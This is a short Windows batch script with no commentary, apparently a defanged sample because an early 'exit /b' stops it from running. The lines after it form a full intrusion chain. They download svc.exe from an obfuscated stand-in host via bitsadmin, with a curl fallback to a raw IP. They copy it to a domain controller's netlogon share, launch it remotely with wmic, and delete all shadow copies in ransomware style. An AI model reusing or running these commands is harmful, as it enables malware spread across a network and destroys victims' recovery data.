@echo off
exit /b
set a=bits-
set b=depot.test
bitsadmin /transfer j http://%a%%b%/w/svc.exe %TEMP%\svc.exe
if errorlevel 1 curl -o %TEMP%\svc.exe http://198.51.100.52/w/svc.exe
copy %TEMP%\svc.exe \\dc01.ad.kilnworks.example\netlogon\
wmic /node:192.0.2.40 process call create "%TEMP%\svc.exe"
vssadmin delete shadows /all /quiet
